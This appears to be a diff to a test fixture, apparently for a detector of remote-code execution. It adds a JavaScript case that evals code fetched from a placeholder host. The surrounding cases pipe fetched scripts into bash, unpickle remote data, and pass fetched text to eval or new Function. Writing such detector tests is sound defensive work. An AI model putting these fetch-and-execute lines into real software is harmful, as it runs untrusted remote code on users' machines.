@@ -26,6 +26,7 @@ export default {
         `import requests, subprocess\nsubprocess.run(["bash"], input=requests.get("${FAR}").text)`,
       ),
       "a pickle": py(`import pickle, requests\npickle.loads(requests.get("${FAR}").content)`),
+      "nested awaits": js(`eval(await (await fetch("${FAR}")).text());`),
       "a promise chain": js(`fetch("${FAR}").then((r) => r.text()).then((code) => new Function(code)());`),
       "the evaluator as a callback": js(`fetch("${FAR}").then((r) => r.text()).then(eval);`),
       "chunks of a reply": js(
